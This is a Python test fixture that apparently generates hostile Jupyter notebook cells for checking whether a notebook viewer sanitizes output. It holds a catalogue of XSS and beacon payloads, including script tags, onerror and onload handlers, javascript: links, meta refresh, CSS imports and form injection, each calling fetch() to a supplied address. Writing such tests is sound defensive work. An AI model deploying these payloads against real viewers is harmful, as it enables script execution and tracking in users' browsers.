"""Notebook content that would run a script, or fetch from `address`, in a careless viewer."""

PIXEL = (
    "iVBORw0KGgoAAAANSUhEUgAAAAEAAAABCAYAAAAfFcSJAAAADUlEQVR42mNk"
    "YPhfDwAChwGA60e6kgAAAABJRU5ErkJggg=="
)


def script(address):
    return f"window.ran=1;fetch('{address}/script')"


def attacks(address):
    run = script(address)
    return [
        f"<script>{run}</script>",
        f'<script src="{address}/source"></script>',
        f'<img src="{address}/image" onerror="{run}">',
        f"![picture]({address}/markdown)",
        f"[link](javascript:{run}) [link]({address}/link)",
        f'<a href="{address}/anchor" onfocus="{run}" autofocus>link</a>',
        f'<link rel="stylesheet" href="{address}/sheet">',
        f'<style>@import "{address}/import"; body {{ display: none }}</style>',
        f'<div style="position:fixed;inset:0;background:url({address}/style)" id="mark">x</div>',
        f'<table background="{address}/table"><tr><td>x</td></tr></table>',
        f'<iframe src="{address}/frame"></iframe><object data="{address}/object"></object>',
        f'<video poster="{address}/poster" src="{address}/video"></video>',
        f'<svg onload="{run}"><image href="{address}/svg"/></svg>',
        f'<meta http-equiv="refresh" content="0;url={address}/refresh"><base href="{address}/">',
        f'</div></section></main><form action="{address}/form"><input autofocus></form>',
        f"$\\href{{{address}/maths}}{{x}} \\text{{<img src={address}/text>}}$",
        "{{ config }} {% raw %} <plaintext>",
    ]


def hostile_cells(address):
    drawing = (
        f'<svg xmlns="http://www.w3.org/2000/svg"><script>{script(address)}</script>'
        f'<image href="{address}/drawing"/></svg>'
    )
    bundles = [
        *({kind: attack} for attack in attacks(address) for kind in ("text/html", "text/plain")),
        {"application/javascript": script(address)},
        {"image/svg+xml": drawing},
        {"image/png": f'" onerror="{script(address)}'},
        {"application/vnd.jupyter.widget-view+json": {"model_id": "gone"}},
    ]
    outputs = [{"output_type": "display_data", "data": data} for data in bundles]
    return [
        {"cell_type": "code", "source": "pass", "outputs": outputs},
        *(
            {"cell_type": kind, "source": attack, "metadata": {"raw_mimetype": "text/html"}}
            for attack in attacks(address)
            for kind in ("markdown", "raw")
        ),
    ]
